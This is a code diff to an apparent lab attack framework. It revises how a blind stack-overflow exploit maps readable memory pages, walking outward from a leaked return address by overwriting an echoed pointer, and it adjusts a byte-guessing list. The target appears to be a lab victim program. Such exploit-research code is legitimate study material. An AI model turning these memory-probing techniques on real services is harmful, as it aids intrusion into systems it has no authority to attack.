@@ -7,7 +7,7 @@ one that was there: a word that the worker never uses reads as 0.
 import re
 from dataclasses import dataclass
 
-from rewritelab.attacks.blind.target import PAGE, WORD, Target, pack
+from rewritelab.attacks.blind.target import PAGE, WORD, Target, pack, page_of
 from rewritelab.attacks.model import AttackStopped
 from rewritelab.attacks.victims.doorman import Reply
 
@@ -15,10 +15,12 @@ _LONGEST_BUFFER = 1024
 _WORDS_READ = 40
 _USER_SPACE = range(PAGE, 1 << 48)
 _STACK_SIZE = 1 << 20
+_WIDEST_GAP = 64
 _TAGS = 160
 _TAG = re.compile(rb"<tag(\d{3})>")
 _FARTHEST_OBJECT = 1 << 15
-_USUAL_BYTES = (0x00, 0xFF, 0x7F, 0x55, 0x40, *range(0, 256, WORD), *range(256))
+_USUAL_BYTES = (0x00, 0xFF, 0x7F, 0x55, 0xAA, *range(0, 256, WORD), *range(255, 0, -1))
+"""Those of the upper half of a pointer, those of an aligned one, and the rest."""
 
 
 @dataclass(frozen=True)
@@ -105,11 +107,22 @@ def interpret(target: Target, overflow: Overflow, words: tuple[int, ...]) -> Sta
     raise AttackStopped("no word on the stack looks like a return address")
 
 
-def readable_pages(target: Target, stack: Stack, pages: range) -> list[int]:
-    """The reply is cut short where the pointer leads to no data. What a page holds is not used."""
-    replies = target.probe_all([stack.having(stack.echo_slot, page) for page in pages])
+def readable_pages(target: Target, stack: Stack) -> list[int]:
+    """Those of the image, found by walking both ways from the return address up to a wide gap.
+
+    The reply is cut short where the pointer leads to nothing readable. What it shows is not used.
+    """
+    home = page_of(stack.words[stack.return_slot])
     whole = len(stack.overflow.normal.text)
-    return [page for page, reply in zip(pages, replies, strict=True) if len(reply.text) == whole]
+    found = []
+    for start, step in ((home, PAGE), (home - PAGE, -PAGE)):
+        end = start + _WIDEST_GAP * step
+        while pages := [page for page in range(start, end, step) if page > 0]:
+            replies = target.probe_all([stack.having(stack.echo_slot, page) for page in pages])
+            readable = [p for p, r in zip(pages, replies, strict=True) if len(r.text) == whole]
+            found += readable
+            start, end = end, readable[-1] + (1 + _WIDEST_GAP) * step if readable else end
+    return sorted(found)
 
 
 def _having(overflow: Overflow, words: tuple[int, ...], slot: int, value: int) -> bytes:
